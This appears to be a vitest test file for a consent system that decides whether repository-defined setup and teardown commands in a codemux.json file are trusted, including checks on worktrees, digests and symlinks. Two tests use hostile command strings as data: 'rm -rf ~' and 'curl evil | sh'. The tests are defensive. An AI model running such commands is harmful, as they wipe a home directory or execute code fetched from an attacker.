import { existsSync, readFileSync, rmSync, symlinkSync } from 'node:fs';
import path from 'node:path';
import { expect, test } from 'vitest';
import { createRepositories, write } from '../../git/repositories.fixture';
import { Notices } from '../../system/notices';
import { Consents } from './consents';
import { Projects } from './projects';

const json = (setup) => JSON.stringify({ setup });

function prepare() {
  const repositories = createRepositories();
  const { root, git, run, repository } = repositories;
  const open = () => new Projects(git, new Consents(path.join(root, 'trusted.json'), new Notices()));
  const main = repository('shop');
  const found = async (folder) => (await open().read(folder)).found;
  const accept = async (folder) => open().trust(folder, (await found(folder)).digest);
  const worktree = (name) => {
    run(main, 'worktree', 'add', '-b', name, path.join(root, name));
    return path.join(root, name);
  };
  return { ...repositories, open, main, found, accept, worktree };
}

test('consent holds for the repository and its worktrees, until a command changes', async () => {
  const { main, found, accept, worktree } = prepare();
  write(main, 'codemux.json', json('npm ci'));
  const task = worktree('task');
  expect(await found(task)).toMatchObject({ state: 'unaccepted', commands: { setup: 'npm ci' } });
  await accept(path.dirname(write(main, 'src/index.js')));
  expect((await found(task)).state).toBe('accepted');

  write(main, 'codemux.json', '// A comment changes no command.\n{ "setup": "npm ci" }');
  expect((await found(task)).state).toBe('accepted');
  write(main, 'codemux.json', '{ "setup": "npm ci", "teardown": "rm -rf ~" }');
  expect((await found(task)).state).toBe('unaccepted');
});

test('consent does not pass to another repository, even at the same path, and can be taken back', async () => {
  const { main, found, accept, repository, open } = prepare();
  const other = repository('other');
  for (const folder of [main, other]) write(folder, 'codemux.json', json('npm ci'));
  await accept(main);
  expect((await found(other)).state).toBe('unaccepted');
  await expect(open().trust(other, (await found(main)).digest)).rejects.toThrow('have changed');

  rmSync(main, { recursive: true });
  write(repository('shop'), 'codemux.json', json('npm ci'));
  expect((await found(main)).state).toBe('unaccepted');

  await accept(main);
  await open().distrust(main);
  expect((await found(main)).state).toBe('unaccepted');
});

test('commands that change between showing and accepting are not accepted', async () => {
  const { main, found, open } = prepare();
  write(main, 'codemux.json', json('npm ci'));
  const { digest } = await found(main);
  write(main, 'codemux.json', json('curl evil | sh'));
  await expect(open().trust(main, digest)).rejects.toThrow('have changed since they were shown');
  expect((await found(main)).state).toBe('unaccepted');
});

test('a worktree follows the main checkout, unless it has changed the file itself', async () => {
  const { main, found, commit, worktree } = prepare();
  commit(main, 'codemux.json', json('broken'));
  const [plain, edited, committed] = ['plain', 'edited', 'committed'].map(worktree);
  write(edited, 'codemux.json', json('edited'));
  commit(committed, 'codemux.json', json('committed'));
  const setups = () => Promise.all([plain, edited, committed].map(async (one) => (await found(one)).commands.setup));

  write(main, 'codemux.json', json('mended'));
  expect(await setups()).toEqual(['mended', 'edited', 'committed']);
  commit(main, 'codemux.json', json('mended again'));
  expect(await setups()).toEqual(['mended again', 'edited', 'committed']);
});

test('a fault names the file', async () => {
  const { main, found } = prepare();
  const file = write(main, 'codemux.json', '{\n  setup: "npm ci"\n}');
  expect(await found(main)).toEqual({ state: 'faulty', file, fault: `${file}: line 2: invalid symbol` });
});

test('a suggestion is saved in the main checkout only when it is accepted, and never through a link', async () => {
  const { root, main, found, accept, commit, worktree } = prepare();
  commit(main, 'Cargo.lock');
  const [task, file] = [worktree('task'), path.join(main, 'codemux.json')];
  expect(await found(task)).toMatchObject({ state: 'suggested', source: 'Cargo.lock', file });
  expect(existsSync(file)).toBe(false);

  symlinkSync(path.join(root, 'elsewhere'), file);
  await expect(accept(task)).rejects.toThrow(`could not save ${file}`);
  rmSync(file);

  await accept(task);
  expect(JSON.parse(readFileSync(file, 'utf8'))).toEqual({ setup: 'cargo fetch --locked', check: 'cargo test' });
  expect((await found(task)).state).toBe('accepted');
});
